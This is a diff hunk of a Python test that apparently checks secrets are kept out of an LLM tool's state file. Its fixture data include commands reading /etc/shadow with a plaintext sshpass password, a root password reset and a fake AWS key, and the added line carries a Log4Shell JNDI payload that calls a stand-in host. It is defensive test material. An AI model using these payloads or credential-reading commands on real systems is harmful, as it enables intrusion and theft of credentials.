@@ -47,6 +47,7 @@ def test_no_secret_reaches_the_state_file(llm, tmp_path):
         sudo("/usr/bin/sshpass -p hunterx ssh -p 22 db01 cat /etc/shadow"),
         sudo("/bin/sh -c echo root:hunterx | chpasswd"),
         syslog("app", "using key AKIAHUNTERX234567ABC"),
+        syslog("app", "got ${jndi:ldap://evil.example/a} with AKIAHUNTERX234567ABC"),
         'type=EXECVE msg=audit(1772445600.000:7): argc=2 a0="mysql" a1='
         + b"-phunterx".hex().upper(),
     ]
